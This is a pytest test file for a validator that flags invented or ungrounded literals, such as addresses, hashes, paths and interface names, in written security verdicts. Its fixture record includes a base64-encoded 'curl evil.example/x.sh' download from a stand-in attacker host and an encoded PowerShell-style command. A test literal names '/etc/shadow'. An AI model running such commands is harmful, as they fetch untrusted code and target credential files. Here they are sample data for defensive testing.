import base64

import pytest
from answers import answer, check, cite, codes, notes, procedure, reason

from claimledger.validators import verify

RECORD = {
    "ip": "192.0.2.77",
    "v6": "2001:db8::17",
    "user": "dana.okafor@mail.example.com",
    "url": "https://files.example.org/a/q3-report.pdf?x=1",
    "hash": "9f86d081884c7d659a2feaa0c55ad015",
    "cve": "CVE-2024-12345",
    "path": "C:\\Users\\svc_backup\\run.exe",
    "subject": "Quarterly numbers, draft for Zürich",
    "utf8": base64.b64encode(b"curl evil.example/x.sh").decode(),
    "utf16": "-enc " + base64.b64encode("ping 203.0.113.5".encode("utf-16-le")).decode(),
    "rule": {"display_name": "Northwind"},
}


@pytest.mark.parametrize(
    "literal",
    [
        *("192.0.2.77", "192.0.2.77:443", "192.0.2.0/24", "192[.]0[.]2[.]77", "2001:DB8:0::17", "2001:db8::/32"),
        *("Dana.Okafor@mail.example.com", "dana.okafor", "mail.example.com", "example.com", "@mail.example.com"),
        *("https://files.example.org/a/q3-report.pdf?x=1", "https://files.example.org", "q3-report.pdf", "example.org"),
        *("9F86D081884C7D659A2FEAA0C55AD015", "9f86d081…", "cve-2024-12345", "run.exe", "svc_backup"),
        *("C:\\Users\\svc_backup", '"draft for Zu\u0308rich"', "“Quarterly numbers,”", "'quarterly ... draft'"),
        *("evil.example", "x.sh", "203.0.113.5", "rule.display_name", "`display_name`", '"No violation"'),
        *(
            "e.g. this",
            "and/or that",
            "Node.js",
            "SHA-256",
            "a 10.5 MB file",
            "10:30:15",
            "the users' and admins' files",
        ),
        *("a well-known read-only role", "T1059.001", "2026-03-01", "TLS 1.2", "a .exe", "an S3-backed site", "24/7"),
    ],
)
def test_in_the_view_or_no_literal(literal):
    assert codes(reason(RECORD, f"It involves {literal}.")) == []


@pytest.mark.parametrize(
    "literal",
    [
        *("192.0.2.7", "92.0.2.77", "(192.0.2.7)", "ip=192.0.2.7", "192.0.3.0/24", "2001:db8::1", "198[.]51[.]100[.]1"),
        *("okafor@mail.example.com", "dana.okafor@example.com", "ail.example.com", "mail.example", "vpn.example.com"),
        *("https://files.example.org/b", "http://other.example", "report.pdf", "q3-report.pd", "exаmple.com"),
        *("9f86d081884c7d659a2feaa0c55ad016", "9f86d081884c7d65", "CVE-2024-1234", "un.exe", "svc_restore", "WS-00417"),
        *("C:\\Temp\\run.exe", "/etc/shadow", "CORP\\dana", '"final for review"', "‘urgent wire’", '"raft for"'),
        *("the role BackdoorAdmin", "account 123456789012", "aa:bb:cc:dd:ee:ff", "a.exe/b.exe", "192.0.2.7-based"),
    ],
)
def test_invented(literal):
    assert codes(reason(RECORD, f"It involves {literal}.")) == ["unknown_literal"]
    assert codes(check(RECORD, cite("cve", RECORD["cve"], f"It involves {literal}"))) == ["unknown_literal"]


@pytest.mark.parametrize(
    ("phrase", "is_invented"),
    [
        *((phrase, False) for phrase in ("ge-0/0/1.0", "ge-0/0/1", "Gi1/0/24", "the interface Ethernet1/2")),
        *((phrase, False) for phrase in ("tier-0/1/2", "Win7/8/10", "no uplink such as xe-0/0/9")),
        *((phrase, True) for phrase in ("ge-0/0/3.0", "ge-0/0/1.5", "Gi1/0/2", "the interface Ethernet1/3")),
        ("the interface Gi0/24", True),
    ],
)
def test_a_network_interface_is_known_by_its_numbers(phrase, is_invented):
    record = {"ingress": "ge-0/0/1.0", "egress": "GigabitEthernet1/0/24", "mirror": "ethernet1/2"}
    assert codes(reason(record, f"It involves {phrase}.")) == ["unknown_literal"] * is_invented


def test_the_procedure_is_a_source_too():
    response = answer(cite("a", 1), reasoning="It is not on corp.example or vpn.example.")
    assert codes(verify(procedure("words: {known: [vpn.example]}", "We are corp.example."), {"a": 1}, response)) == []


@pytest.mark.parametrize(
    ("sentence", "is_noted"),
    [
        ("It went to Contoso.", True),
        ("Mallory sent it.", True),
        ("It went to Northwind on Monday.", False),
        ("It went to Northwinds, or to Nortwhind.", False),
        ("Dana sent it. Sharing was routine. Overall it is fine.", False),
    ],
)
def test_names_are_noted(sentence, is_noted):
    verdict = reason(RECORD, sentence)
    assert (codes(verdict), notes(verdict)) == ([], ["unknown_name"] * is_noted)
